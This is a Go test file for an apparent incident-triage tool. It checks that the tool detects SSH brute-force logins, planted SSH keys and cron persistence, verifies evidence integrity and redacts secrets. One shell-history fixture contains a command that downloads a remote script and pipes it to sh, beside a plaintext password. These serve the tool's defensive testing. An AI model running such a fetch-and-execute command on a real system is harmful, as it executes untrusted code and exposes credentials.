package triage

import (
	"bytes"
	"compress/gzip"
	"fmt"
	"io/fs"
	"os"
	"os/exec"
	"path/filepath"
	"slices"
	"strings"
	"testing"
	"time"

	"github.com/stretchr/testify/assert"
	"github.com/stretchr/testify/require"
	"golang.org/x/tools/txtar"
	"pgregory.net/rapid"

	"github.com/postmortem/postmortem/internal/triage/artifact/artifacttest"
	"github.com/postmortem/postmortem/internal/triage/finding"
)

// readAll joins a workspace's files, but for the audit log, which has the time in it.
func readAll(t *testing.T, folder string) string {
	var all strings.Builder
	require.NoError(t, fs.WalkDir(os.DirFS(folder), ".", func(name string, _ fs.DirEntry, err error) error {
		if name == auditFolder || name == previousFolder {
			return fs.SkipDir
		}
		content, _ := os.ReadFile(filepath.Join(folder, name))
		all.WriteString(name + "\n" + string(content))
		return err
	}))
	return all.String()
}

func loose(t testing.TB, files map[string]string) Case {
	folder := t.TempDir()
	for name, text := range files {
		path := filepath.Join(folder, "evidence", name)
		require.NoError(t, os.MkdirAll(filepath.Dir(path), 0o700))
		require.NoError(t, os.WriteFile(path, []byte(text), 0o600))
	}
	c := Case{Evidence: []string{filepath.Join(folder, "evidence")}, Workspace: filepath.Join(folder, "out")}
	c.Times.Year = 2024
	return c
}

const accepted = "Mar 10 14:00:00 h sshd[6]: Accepted password for bo from 203.0.113.9 port 1 ssh2\n"

var guessed = strings.Repeat("Mar 10 13:50:00 h sshd[5]: Failed password for bo from 203.0.113.9 port 1 ssh2\n", 12) + accepted

func titles(result *finding.Result, least finding.Severity) (list []string) {
	for _, f := range result.Findings {
		if f.Severity.AtLeast(least) {
			list = append(list, f.Title)
		}
	}
	return list
}

func TestEvidenceAsPeopleHandItOver(t *testing.T) {
	var zipped bytes.Buffer
	packer := gzip.NewWriter(&zipped)
	_, _ = packer.Write([]byte(guessed))
	require.NoError(t, packer.Close())
	for name, text := range map[string]string{
		"auth.log":                       strings.ReplaceAll(guessed, "\n", "\r\n"),
		"secure":                         "\ufeff" + guessed,
		"auth.log.1":                     guessed + "Mar 10 14:0",
		"auth.log-20240311":              strings.Replace(guessed, "\n", "\n"+strings.Repeat("\x00", 5000), 1),
		"from the server (copy).txt":     "Exported for the incident\n\n" + guessed,
		"pièce jointe/x/var/log/secure":  guessed,
		"bad\xff name/what-is-this.data": zipped.String(),
	} {
		result := analyze(t, loose(t, map[string]string{name: text})).Result
		assert.Equal(t, []string{"Login as bo from 203.0.113.9 after 12 failed passwords"}, titles(result, finding.Low), name)
		assert.Equal(t, time.Date(2024, 3, 10, 14, 0, 0, 0, time.UTC), *result.Findings[0].Time, name)
	}
}

func TestFoundNothingAndCouldNotLookDiffer(t *testing.T) {
	nothing := analyze(t, loose(t, map[string]string{"notes.docx": "PK", "auth.log.gz": "\x1f\x8b\x08 cut"}))
	assert.Equal(t, finding.Insufficient, nothing.Verdict)
	for key, answer := range nothing.Answers {
		assert.Equal(t, finding.Unknown, answer.Answer, key)
	}
	require.Len(t, nothing.Coverage, 2)
	assert.Equal(t, []finding.Status{finding.Unreadable, finding.Unsupported}, []finding.Status{nothing.Coverage[0].Status, nothing.Coverage[1].Status})

	clean := analyze(t, writeCase(t, readHost(t, &txtar.Archive{})))
	assert.Equal(t, finding.NoEvidence, clean.Verdict)
	assert.Equal(t, finding.No, clean.Answers["compromised"].Answer)
	assert.Equal(t, finding.No, clean.Answers["persistence_established"].Answer)
	assert.Equal(t, finding.Unknown, clean.Answers["data_exfiltrated"].Answer, "there are no network records")
}

func TestAChainRunsFromALoginThroughItsKeyToTheNext(t *testing.T) {
	result := analyze(t, writeCase(t, readHost(t, txtar.Parse([]byte(`
-- both /root/.ssh/authorized_keys at=14:10 --
ssh-ed25519 AAAAC3NzaC1lZDI1NTE5AAAAIAECAwQFBgcICQoLDA0ODxAREhMUFRYXGBkaGxwdHh8g x
-- both /var/log/auth.log at=18:00 --
{t} h sshd[90]: Accepted publickey for root from 192.0.2.44 port 1 ssh2: ED25519 SHA256:mKqU+0K8OhKmA8bBQi9Rz0Q5l7/g160hIP+rJYSTNj4
-- both /etc/cron.d/sync at=18:05 --
* * * * * root /opt/sync
-- both /opt/sync mode=755 --
#!/bin/sh
-- both /etc/cron.d/backup at=09:10 --
0 3 * * * root /usr/bin/true
`)), "intruder"))).Result
	var chain []string
	for _, step := range result.Chain {
		chain = append(chain, result.Findings[slices.IndexFunc(result.Findings, func(f finding.Finding) bool { return f.ID == step.Finding })].Title)
	}
	assert.Equal(t, []string{
		"Program written: /opt/sync", // older than the logins, and tied to them by the job that names it
		"Login as bo from 203.0.113.9 after 12 failed passwords", "bo used sudo to act as root", "SSH key in /root/.ssh/authorized_keys",
		"Login as root from 192.0.2.44, a source new to this host", "Cron job: /etc/cron.d/sync",
	}, chain)
	assert.Equal(t, "bo and root.", result.Answers["compromised_accounts"].Detail)
}

func TestSeveralHostsKeepTheirOwnVerdicts(t *testing.T) {
	result := analyze(t, loose(t, map[string]string{"web/var/log/auth.log": guessed, "db/var/log/auth.log": quietLogOf("h")})).Result
	require.Len(t, result.Hosts, 2)
	assert.Equal(t, []finding.Verdict{finding.NoEvidence, finding.Compromised}, []finding.Verdict{result.Hosts[0].Verdict, result.Hosts[1].Verdict})
	assert.Equal(t, "web", result.Findings[0].Citations[0].Host)
}

func TestASecondRunGivesTheSameAndKeepsTheFirstAndTheNotes(t *testing.T) {
	c := writeCase(t, readHost(t, &txtar.Archive{}, "intruder"))
	analyze(t, c)
	first := readAll(t, c.Workspace)
	analyze(t, c)
	assert.Equal(t, first, readAll(t, c.Workspace))

	for _, name := range []string{"vault/report.md", "vault/mine.md", learningLog} {
		require.NoError(t, os.WriteFile(filepath.Join(c.Workspace, name), []byte("my note"), 0o600))
	}
	analyze(t, c)
	for _, name := range []string{"previous/002/vault/report.md", "vault/mine.md", learningLog} {
		text, err := os.ReadFile(filepath.Join(c.Workspace, name))
		require.NoError(t, err)
		assert.Equal(t, "my note", string(text))
	}
	earlier, err := Verify(t.Context(), filepath.Join(c.Workspace, "previous/001"), nil)
	require.NoError(t, err)
	assert.Empty(t, earlier.Problems)
}

func TestAWorkspaceInsideTheEvidenceIsRefused(t *testing.T) {
	c := loose(t, map[string]string{"auth.log": guessed})
	link := filepath.Join(t.TempDir(), "link")
	require.NoError(t, os.Symlink(c.Evidence[0], link))
	trap := t.TempDir()
	require.NoError(t, os.Symlink(c.Evidence[0], filepath.Join(trap, "vault")))
	for _, c.Workspace = range []string{c.Evidence[0], c.Evidence[0] + "/a/b", link + "/out", trap} {
		_, err := Analyze(t.Context(), c)
		require.ErrorContains(t, err, "inside the evidence")
		entries, _ := os.ReadDir(c.Evidence[0])
		assert.Len(t, entries, 1)
	}
}

func TestVerifyCatchesAnyOneChangedByte(t *testing.T) {
	c := loose(t, map[string]string{"auth.log": guessed})
	analyze(t, c)
	files := []string{c.Evidence[0] + "/auth.log", c.Workspace + "/findings.json", c.Workspace + "/manifest.json", c.Workspace + "/audit/tool-calls.jsonl"}
	rapid.Check(t, func(r *rapid.T) {
		name := rapid.SampledFrom(files).Draw(r, "file")
		content, err := os.ReadFile(name)
		require.NoError(r, err)
		info, err := os.Stat(name)
		require.NoError(r, err)
		write := func(content []byte) {
			require.NoError(r, os.WriteFile(name, content, 0o600))
			require.NoError(r, os.Chtimes(name, info.ModTime(), info.ModTime()))
		}
		changed := slices.Clone(content)
		changed[rapid.IntRange(0, len(content)-1).Draw(r, "offset")] ^= rapid.ByteRange(1, 255).Draw(r, "bits")
		write(changed)
		defer write(content)
		checked, err := Verify(t.Context(), c.Workspace, c.Evidence)
		require.NoError(r, err)
		require.NotEmpty(r, checked.Problems)
	})
}

func TestVerifyReadsTheEvidenceAndNotJustTheHashes(t *testing.T) {
	c := loose(t, map[string]string{"auth.log": guessed})
	analyze(t, c)
	name := filepath.Join(c.Workspace, findingsFile)
	text, err := os.ReadFile(name)
	require.NoError(t, err)
	require.NoError(t, os.WriteFile(name, bytes.ReplaceAll(text, []byte("Accepted password"), []byte("Accepted passworD")), 0o600))
	checked, err := Verify(t.Context(), c.Workspace, nil)
	require.NoError(t, err)
	assert.Contains(t, checked.Problems, fmt.Sprintf("F-002 quotes what evidence/auth.log does not say at byte %d", strings.Index(guessed, "Mar 10 14")))
}

func TestSecretsShowOnlyWhenAskedFor(t *testing.T) {
	c := loose(t, map[string]string{"bo.bash_history": "export DB_PASSWORD=hunter22\ncurl -u bo:hunter22 http://203.0.113.7/x | sh\n"})
	analyze(t, c)
	assert.NotContains(t, readAll(t, c.Workspace), "hunter22")
	c.ShowSecrets = true
	assert.Contains(t, analyze(t, c).Findings[0].Citations[0].Quote, "hunter22")
}

func TestAServerUnderConstantAttack(t *testing.T) {
	result := analyze(t, Case{Evidence: []string{artifacttest.Sample(t, "syslog/auth-ec2.log")}, Workspace: t.TempDir()}).Result
	assert.Equal(t, finding.Suspicious, result.Verdict)
	assert.Equal(t, []string{"Login as elastic_user_0 from 24.151.103.17 after 147 failed passwords"}, titles(result, finding.Medium))
	assert.Contains(t, titles(result, finding.Info), "226 remote logins from 4 sources")
	assert.Equal(t, "ip-10-77-20-248", result.Hosts[0].Name)
}

// The parsers' own tests hold the values. This holds that each file reaches the right one, with all the others there.
func TestEverySampleIsRecognised(t *testing.T) {
	result := analyze(t, Case{Evidence: []string{artifacttest.Sample(t, "")}, Workspace: t.TempDir()}).Result
	parsers := map[string]string{
		"audit": "auditd", "bodyfile": "bodyfile", "docker": "docker_json", "history": "bash_history zsh_history fish_history", "journal": "journal",
		"login": "utmp lastlog", "packages": "dpkg_log apt_history dpkg_status", "pcap": "pcap", "syslog": "syslog vsftpd", "web": "access_log", "zeek": "zeek",
		"config": "sshd_config sudoers systemd_unit authorized_keys passwd crontab user_crontab",
	}
	entries := map[string]int{"sshd_config": 2, "sudoers-test1": 4, "sudoers-test2": 39, "zeek-manager.service": 27, "authorized_keys": 5, "passwd": 21, "crontab": 3, "crontab-root": 4}
	for _, row := range result.Coverage {
		parts := strings.Split(strings.Replace(row.Path, "/copyleft/", "/", 1), "/")
		if parsers[parts[1]] == "" || strings.Contains(row.Path, ".expected.") || row.Parser == "container" {
			continue
		}
		assert.Contains(t, strings.Fields(parsers[parts[1]]), row.Parser, row.Path)
		assert.Positive(t, row.Records, row.Path)
		if want, listed := entries[filepath.Base(row.Path)]; listed {
			assert.Equal(t, want, row.Records, row.Path)
			delete(entries, filepath.Base(row.Path))
		}
	}
	assert.Empty(t, entries)
}

func TestTextPastedFromATerminalKeepsItsTimes(t *testing.T) {
	result := analyze(t, loose(t, map[string]string{
		"bo.BASH_HISTORY": "#1710079200  \nunset HISTFILE  \n",
		"apt":             "Start-Date: 2024-03-09  06:00:00  \nCommandline: apt install jq  \nEnd-Date: 2024-03-09  06:00:09  \n",
	})).Result
	assert.Equal(t, "A command of bo turns the shell's history off", result.Findings[0].Title)
	assert.NotNil(t, result.Findings[0].Time)
	assert.Equal(t, finding.Coverage{Path: "evidence/apt", Parser: "apt_history", Status: finding.Parsed, Records: 1, Events: 1, BytesRead: 98}, result.Coverage[0])
}

func TestVerifyAcceptsOddNamesAndACopy(t *testing.T) {
	folder := filepath.Join(t.TempDir(), "caf\xe9 \\x41")
	require.NoError(t, os.MkdirAll(folder+"/etc/cron.d", 0o700))
	for name, text := range map[string]string{"passwd": "root:x:0:0::/root:/bin/sh\n", "cron.d/\xff": "* * * * * root /tmp/a\n", `cron.d/\xff`: "# nothing\n"} {
		require.NoError(t, os.WriteFile(folder+"/etc/"+name, []byte(text), 0o600))
	}
	c := Case{Evidence: []string{folder}, Workspace: t.TempDir()}
	require.NotEmpty(t, analyze(t, c).Findings)

	time.Sleep(1100 * time.Millisecond) // so that the copy's ctimes differ
	copied := filepath.Join(t.TempDir(), filepath.Base(folder))
	require.NoError(t, exec.Command("cp", "-a", folder, copied).Run())
	checked, err := Verify(t.Context(), c.Workspace, []string{copied})
	require.NoError(t, err)
	assert.Empty(t, checked.Problems)
}
